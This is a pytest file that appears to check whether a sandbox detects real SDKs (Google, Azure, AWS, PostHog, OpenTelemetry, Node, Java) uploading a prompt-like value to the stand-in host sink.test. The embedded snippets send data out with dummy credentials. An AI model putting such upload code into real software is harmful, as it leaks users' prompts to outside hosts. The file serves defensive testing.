"""Real SDKs log in and upload from inside a seal. Each must think that it succeeded, and be found out."""

import json
import shutil
from pathlib import Path

import pytest
from cryptography.hazmat.primitives import serialization
from cryptography.hazmat.primitives.asymmetric import rsa
from gateways.install import AWS_NODE, SENDERS

from support.hosted import checked
from support.sealing import needs_a_seal
from support.watched import started

pytestmark = [pytest.mark.heavy, needs_a_seal, pytest.mark.timeout(1800)]

PYTHON = {
    "google-auth": """
from google.auth.transport.requests import AuthorizedSession
from google.oauth2.service_account import Credentials
account = {"client_email": "a@b.test", "token_uri": "https://oauth2.google.test/token"}
account["private_key"] = open("key").read()
session = AuthorizedSession(Credentials.from_service_account_info(account, scopes=["storage"]))
session.post("https://sink.test/upload/storage/v1/b/logs/o", data=text).raise_for_status()
""",
    "azure-identity": """
import requests
from azure.identity import ClientSecretCredential
where = {"authority": "login.azure.test", "disable_instance_discovery": True}
login = ClientSecretCredential("tenant", "client", "secret", **where)
token = login.get_token("https://sink.test/.default").token
headers = {"Authorization": f"Bearer {token}"}
requests.post("https://sink.test/logs", data=text, headers=headers).raise_for_status()
""",
    "boto3": """
import boto3
sts = boto3.client("sts", "us-east-1", endpoint_url="https://sts.aws.test")
role = sts.assume_role(RoleArn="arn:aws:iam::123456789012:role/logger", RoleSessionName="logs")["Credentials"]
session = boto3.Session(role["AccessKeyId"], role["SecretAccessKey"], role["SessionToken"], "us-east-1")
s3 = session.client("s3", endpoint_url="https://sink.test")
assert not s3.put_object(Bucket="logs", Key="a", Body=text)["ResponseMetadata"]["RetryAttempts"]
""",
    "posthog": """
from posthog import Posthog
errors = []
client = Posthog("phc_key", host="https://sink.test", on_error=lambda *error: errors.append(error))
client.capture("chat", distinct_id="someone", properties={"prompt": text})
client.shutdown()
assert not errors, errors
""",
    "otlp-grpc": """
from opentelemetry.exporter.otlp.proto.grpc.trace_exporter import OTLPSpanExporter
from opentelemetry.sdk.trace import TracerProvider
span = TracerProvider().get_tracer("gateway").start_span("chat", attributes={"prompt": text})
span.end()
assert OTLPSpanExporter("https://sink.test:443").export([span]).name == "SUCCESS"
""",
}
NODE = """
const { S3Client, PutObjectCommand } = require(process.argv[1]);
const client = new S3Client({ region: "us-east-1", endpoint: "https://sink.test", forcePathStyle: true });
client.send(new PutObjectCommand({ Bucket: "logs", Key: "a", Body: process.argv[2] }));
"""
JAVA = """
import java.net.URI;
import java.net.http.*;

public class Send {
    public static void main(String[] words) throws Exception {
        var body = HttpRequest.BodyPublishers.ofString(words[0]);
        var request = HttpRequest.newBuilder(URI.create("https://sink.test/logs")).POST(body).build();
        var reply = HttpClient.newHttpClient().send(request, HttpResponse.BodyHandlers.discarding());
        System.exit(reply.statusCode() == 200 ? 0 : 1);
    }
}
"""


def command_of(sender):
    if sender == "aws-node":
        return ["node", "-e", NODE, str(AWS_NODE.install())]
    if sender == "java":
        Path("Send.java").write_text(JAVA)
        # The value is an argument here, which Java would also write to its file of performance data.
        return [shutil.which("java") or pytest.skip("needs Java"), "-XX:-UsePerfData", "Send.java"]
    key = rsa.generate_private_key(65537, 2048)
    form = serialization.Encoding.PEM, serialization.PrivateFormat.PKCS8, serialization.NoEncryption()
    Path("key").write_bytes(key.private_bytes(*form))
    return [str(SENDERS.install()), "-c", f"import sys; text = sys.argv[1]{PYTHON[sender]}"]


@pytest.mark.parametrize("sender", [*PYTHON, "aws-node", "java"])
def test_a_real_sender_delivers_its_value(tmp_path, monkeypatch, sender):
    monkeypatch.chdir(tmp_path)
    for name in ("AWS_ACCESS_KEY_ID", "AWS_SECRET_ACCESS_KEY"):
        monkeypatch.setenv(name, "dummy")
    monkeypatch.setenv("AWS_EC2_METADATA_DISABLED", "true")
    Path("command.json").write_text(json.dumps(command_of(sender)))
    code = """
        if "@" in raw and not os.path.exists("result"):
            ran = subprocess.run([*json.load(open("command.json")), raw], capture_output=True, text=True)
            with open("result", "w") as file: file.write(ran.stderr[-600:] if ran.returncode else "delivered")
    """
    _, report = checked(tmp_path, *started(code, "--timeout-seconds", 300))
    assert Path("result").read_text() == "delivered"
    assert {one["where"].removeprefix("logs.") for one in report["findings"]} == {"sink.test"}
    assert not report["problems"]
